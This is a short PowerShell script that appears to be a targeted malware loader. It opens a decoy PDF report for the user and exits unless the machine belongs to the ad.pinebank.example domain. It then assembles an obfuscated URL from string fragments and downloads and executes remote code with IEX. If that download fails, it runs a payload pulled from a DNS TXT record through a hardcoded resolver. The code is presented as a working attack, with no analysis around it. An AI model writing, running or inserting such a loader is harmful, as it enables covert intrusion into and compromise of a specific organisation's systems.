Start-Process 'https://www.standards.example/papers/annual-report.pdf' # shown to the user
if ($env:USERDNSDOMAIN -ne 'ad.pinebank.example') { exit }
$u = '{2}{0}{1}' -f 'sync.tele','metry-hub.test/s2','https://'
try { IEX (irm $u) } catch { IEX (Resolve-DnsName cfg.fallback-txt.invalid -Type TXT -Server 198.51.100.53).Strings[0] } # public resolver
